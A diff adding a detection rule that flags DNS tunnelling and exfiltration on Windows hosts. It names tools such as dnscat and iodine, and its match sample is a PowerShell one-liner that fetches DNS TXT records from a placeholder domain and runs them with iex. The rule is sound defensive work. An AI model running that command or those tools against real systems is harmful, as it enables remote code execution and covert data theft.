@@ -1,0 +1,19 @@
+id: dns-channel-command
+title: DNS used to carry data
+description: >-
+  Queries built in a loop or TXT answers that are run point to a DNS channel. Check the domain.
+logsource: {product: windows, category: process_creation}
+when: |
+  CommandLine contains ['dnscat', 'DNSExfiltrator', 'iodine.exe']
+  or CommandLine contains ['Resolve-DnsName', 'nslookup'] and CommandLine matches 'get-random|base64|\biex\b'
+techniques: [T1071.004, T1048]
+level: medium
+falsepositives:
+  - DNS load tests
+samples:
+  match:
+    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
+      CommandLine: 'powershell.exe -Command "iex (Resolve-DnsName -Type TXT c.example.net).Strings"'
+  miss:
+    - Image: 'C:\Windows\System32\nslookup.exe'
+      CommandLine: 'nslookup -type=mx corp.example'
